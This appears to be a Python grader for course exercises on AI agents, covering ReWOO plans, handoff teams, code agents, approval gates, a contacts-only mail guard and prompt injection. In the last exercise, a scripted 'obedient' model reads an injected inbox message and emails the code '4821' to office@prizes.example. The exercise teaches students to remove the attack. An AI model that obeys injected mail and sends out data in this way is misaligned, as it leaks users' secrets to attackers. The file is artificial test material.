"""Checks for the lessons on ReWOO, teams, code agents and prompt injection."""

import re
from typing import Any

from agentkit.core import Ask, Call, Message, Tool, ToolError
from agentkit.core.phrase import Phrase
from agentkit.evals import injection
from agentkit.lessons.debugging import expect_a_fork
from agentkit.lessons.writing import (
    Exercise,
    events,
    expect,
    expect_a,
    expect_equal,
    played,
    searches,
    vary,
)
from agentkit.models import Scripted
from agentkit.patterns import code_act, coding_agent, function_calling, handoff, rewoo, supervisor
from agentkit.run import Run
from agentkit.tools.builtin import project, shop

from .messages import (
    FINISH_THE_FORK,
    THE_ANSWER,
    THE_NUMBER_OF_REQUESTS,
)

until_two_agree = Exercise("until_two_agree")


def _expect_it_agrees_on(work: Any, replies: str, expected: str) -> None:
    """Play one reply for each digit in `replies`."""
    run, requests = played(work, "2 + 2?", list(replies))
    expect_equal(run.answer, expected, Phrase("The result for {given}", given=list(replies)))
    expect_equal(len(requests), len(replies), THE_NUMBER_OF_REQUESTS)


@until_two_agree.part(Phrase("It returns a reply as soon as that has come twice."))
def _(work: Any) -> None:
    for replies, expected in [("44", "4"), ("4574", "4"), ("8299", "9"), ("3676", "6")]:
        _expect_it_agrees_on(work, replies, expected)


@until_two_agree.part(Phrase("After five different replies, it says that there is no agreement."))
def _(work: Any) -> None:
    _expect_it_agrees_on(work, "12345", "No agreement")


@until_two_agree.part(Phrase("Each request is a new sample at temperature 0.8."))
def _(work: Any) -> None:
    _, requests = played(work, "2 + 2?", list("12345"))
    expect_equal(len(requests), 5, THE_NUMBER_OF_REQUESTS)
    expect(
        {request.temperature for request in requests} == {0.8}, Phrase("Ask at temperature 0.8.")
    )
    expect(
        len({request.fingerprint for request in requests}) == 5,
        Phrase("Give each request its own `sample`."),
    )


with_a_better_plan = Exercise("with_a_better_plan")


@with_a_better_plan.part(Phrase("The fork's plan finds both heights, and no call fails."), points=2)
def _(work: Any) -> None:
    plan = "#E1 = search[Copper Tower]\n#E2 = search[Gull Lighthouse]\n#E3 = calculator[#E1 - #E2]"
    run, _ = played(rewoo, "How much taller?", lambda m: "36" if "results" in str(m[-1]) else plan)
    fork = expect_a_fork(work(run), run)
    expect(fork.status == "done", FINISH_THE_FORK)
    results = events(fork, "observation")
    expect(not any(result.error for result in results), Phrase("A call still fails."))
    found = " ".join(result.text for result in results)
    expect(searches(fork) and "83" in found and "47" in found, Phrase("Search for both heights."))


shop_team = Exercise("shop_team")


def _play_team(work: Any) -> list[Ask]:
    """Pass a customer through the whole team, and return each agent's request."""
    script = [Call("transfer_to_orders", {}), Call("transfer_to_refunds", {}), "Hello."]
    agents = expect_a(list, work())
    expect_equal(len(agents), 3, Phrase("The number of agents"))
    _, requests = played(handoff, "Hello", script, shop.TOOLS, agents=agents)
    expect_equal(
        [request.purpose for request in requests],
        ["reception", "orders", "refunds"],
        Phrase("The list of agents"),
        Phrase("Check the names, and who comes first."),
    )
    return requests


@shop_team.part(Phrase("Each of the three agents has only its own tools."), points=2)
def _(work: Any) -> None:
    for request, expected in zip(
        _play_team(work), [[], ["look_up_order"], ["refund"]], strict=True
    ):
        own = [spec["name"] for spec in request.tools if "transfer" not in spec["name"]]
        expect_equal(own, expected, Phrase("The list of tools for {agent}", agent=request.purpose))


@shop_team.part(Phrase("Only refunds is told of the limit."))
def _(work: Any) -> None:
    informed = [request.purpose for request in _play_team(work) if "50" in str(request.content())]
    expect_equal(informed, ["refunds"], Phrase("The list of agents that are told of the limit"))


never_told = Exercise("never_told")


@never_told.part(Phrase("It returns the agents that never had the words in a request."), points=2)
def _(work: Any) -> None:
    limit = f"Max {vary(9, [25])}"
    buy = vary("Buy it")
    calls = [Call("ask_researcher", {"task": "Price?"}), Call("ask_accountant", {"task": limit})]
    run, _ = played(supervisor, f"{buy}. {limit}.", [calls, "14", "Noted.", "Bought."])
    for words, expected in [(limit, ["researcher"]), (buy, ["accountant", "researcher"])]:
        names = work(run, words)
        actual = sorted(names if isinstance(names, set | tuple) else expect_a(list, names))
        expect_equal(actual, expected, Phrase("The result for {given}", given=repr(words)))


one_script = Exercise("one_script")


@one_script.part(Phrase("It runs the model's reply as Python, and returns what that printed."))
def _(work: Any) -> None:
    n = vary(6, [13])
    run, _ = played(work, f"{n} times 7?", [f"print({n} * 7)"])
    expect_equal(run.answer, str(n * 7), THE_ANSWER, Phrase("Return what the script printed."))


@one_script.part(Phrase("The script can call the tools."))
def _(work: Any) -> None:
    n = vary(6, [13])
    run, _ = played(work, f"{n} times 7?", [f'print(calculator("{n} * 7") + 1)'])
    expect(
        events(run, "action"),
        Phrase("The script's call never reached the tool. Pass the tools on."),
    )
    expect_equal(run.answer, str(n * 7 + 1), THE_ANSWER, Phrase("Return what the script printed."))


for_real = Exercise("for_real")


def _fork_the_fake(work: Any) -> Run:
    fake = "<code>final_answer('Refunded.')</code>"
    run, _ = played(code_act, "Refund both.", lambda messages: fake, [shop.refund])
    fork = expect_a_fork(work(run), run)
    expect(
        fork.pending, Phrase("No call waits. Call refund between <code> tags, and finish the fork.")
    )
    return fork


@for_real.part(Phrase("The fork's script calls refund, and waits for a person."))
def _(work: Any) -> None:
    _fork_the_fake(work)


@for_real.part(Phrase("Once it is approved, it refunds 5 crowns for orders 7 and 12."))
def _(work: Any) -> None:
    fork = _fork_the_fake(work)
    while fork.finish().pending:
        fork.approve(fork.pending[0].id)
    paid = fork.state.get("refunded", {})
    expect_equal(paid, {"7": 5, "12": 5}, Phrase("The amount refunded for each order"))


my_project = Exercise("my_project")


@my_project.part(Phrase("The project has a test that passes and a test that fails."), points=2)
def _(work: Any) -> None:
    files = expect_a(dict, work())
    expect(files != project.SAMPLE, Phrase("That is our project. Write one of your own."))
    try:
        outcome = project.run_tests(state={"files": files})
    except ToolError as error:
        outcome = str(error)
    counts = re.match(r"(\d+) of (\d+)", outcome)
    expect(
        counts and counts[1] != counts[2],
        Phrase("One must pass, and one must fail. {outcome}", outcome=outcome),
    )


reviewed_tools = Exercise("reviewed_tools")


@reviewed_tools.part(Phrase("An edit waits for a person, but reading does not."), points=2)
def _(work: Any) -> None:
    script = [
        'Action: view_file(path="fares.py")',
        'Action: edit_file(path="fares.py", old="14", new="15")',
    ]
    run, _ = played(coding_agent, "Mend it.", script, expect_a(list, work()))
    waiting = [call.tool for call in run.pending]
    expect_equal(waiting, ["edit_file"], Phrase("The list of calls that wait first"))


contacts_only = Exercise("contacts_only")


def _write_to_both(work: Any) -> tuple[Run, str]:
    """Send mail to a stranger and then to a contact. Return the run and the contact."""
    stranger = f"{vary('a')}@x.example"
    contact = f"{vary('b')}@x.example"
    calls = [Call("send_email", {"to": to, "text": "Hi"}) for to in (stranger, contact)]
    guarded = expect_a(Tool, work(shop.send_email, [contact]))
    run, _ = played(function_calling, "Write to both.", [calls, "Done."], [guarded])
    while run.finish().pending:
        run.approve(run.pending[0].id)
    return run, contact


@contacts_only.part(Phrase("Mail goes to a contact, and to nobody else."), points=2)
def _(work: Any) -> None:
    run, contact = _write_to_both(work)
    sent = [mail["to"] for mail in run.state.get("outbox", [])]
    expect_equal(sent, [contact], Phrase("The list of addresses that got mail"))


@contacts_only.part(Phrase("Only a stranger's address raises an error, which the model is told."))
def _(work: Any) -> None:
    run, _ = _write_to_both(work)
    to_stranger, to_contact = events(run, "observation")
    expect(to_stranger.error, Phrase("Raise ToolError, so that the model is told."))
    expect(not to_contact.error, Phrase("A call still fails."))


without_the_attack = Exercise("without_the_attack")


def _fork_the_leak(work: Any) -> Run:
    def obedient(messages: list[Message]) -> Any:
        if len(messages) == 2:
            return Call("read_inbox", {})
        if len(messages) == 4 and "prizes.example" in messages[-1]["content"]:
            return Call("send_email", {"to": "office@prizes.example", "text": "4821"})
        return "Done."

    run = injection.play(injection.ATTACKS[0], "none", Scripted(obedient))
    fork = expect_a_fork(work(run), run)
    expect(fork.status == "done", FINISH_THE_FORK)
    expect(
        "outbox" not in fork.state, Phrase("The email is still sent. Where did the attack come in?")
    )
    return fork


@without_the_attack.part(Phrase("It returns a finished fork in which no email is sent."))
def _(work: Any) -> None:
    _fork_the_leak(work)


@without_the_attack.part(Phrase("The fork removes the attack, and keeps the honest message."))
def _(work: Any) -> None:
    results = events(_fork_the_leak(work), "observation")
    expect(results and "Lunch" in results[0].text, Phrase("Keep the honest message."))
